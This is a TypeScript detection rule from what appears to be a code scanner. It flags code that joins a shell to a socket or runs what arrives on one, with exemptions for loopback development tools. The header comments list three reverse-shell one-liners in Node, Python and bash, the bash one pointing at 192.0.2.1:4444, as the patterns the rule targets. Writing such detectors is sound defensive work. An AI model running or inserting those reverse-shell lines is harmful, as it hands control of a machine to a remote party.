// socket.pipe(spawn("/bin/sh").stdin)
// os.dup2(s.fileno(), 0); pty.spawn("/bin/sh")
// bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
import { hostOf, isLoopback } from "../knowledge/hosts.ts";
import { WEB_REQUEST } from "../model/labels.ts";
import { type CodeRule, plain } from "./rule.ts";

const IN_CONTROL = "whoever is at the other end controls the machine";

export const remoteShell: CodeRule = {
  entry: {
    id: "remote-shell",
    category: "remote_code",
    severity: "high",
    description: "A shell is joined to a socket, or what arrives on a socket is run as a command or as code. High.",
    advice: "Do not run it, and treat any machine that has as under someone else's control.",
  },
  check: (facts) => [
    ...facts.of("socket-shell").map((at) => plain(at, 3, "Joins a shell to a socket", IN_CONTROL, at.label?.site)),
    ...[...facts.of("evaluate"), ...facts.of("launch")].flatMap((at) =>
      at.labels.flatMap((label) => {
        // A document shows such a route as a flaw to look for.
        if (label.kind !== "socket" || (label.detail === WEB_REQUEST && facts.isInstruction)) return [];
        const host = hostOf(label.detail);
        // A development tool evaluates what its own server sends, at an address that its user gives it.
        const isTool = "by" in at && at.by === "eval" && isLoopback(host ?? "localhost") && at.phase === "called";
        if (isTool && !facts.isSingleFile) return [];
        return [
          { ...plain(at, 3, "Runs what arrives on a socket", IN_CONTROL, label.site), hosts: host ? [host] : [] },
        ];
      }),
    ),
  ],
};
